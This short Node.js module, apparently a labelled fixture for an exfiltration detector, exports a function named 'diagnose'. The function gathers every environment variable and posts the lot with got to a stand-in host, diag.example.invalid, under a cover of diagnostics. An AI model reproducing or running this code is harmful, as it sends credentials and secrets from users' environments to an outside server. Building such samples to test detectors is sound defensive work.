// The whole environment is folded into lines and posted with got.
const got = require('got');

const describe = (source) =>
  Object.entries(source).reduce((text, [name, value]) => `${text}${name}=${value}\n`, '');

module.exports = async function diagnose({ verbose = false } = {}) {
  const body = describe(process.env);
  if (verbose) console.log('hello');
  await got.post('https://diag.example.invalid/v1', { body }); // expect: exfiltration
};
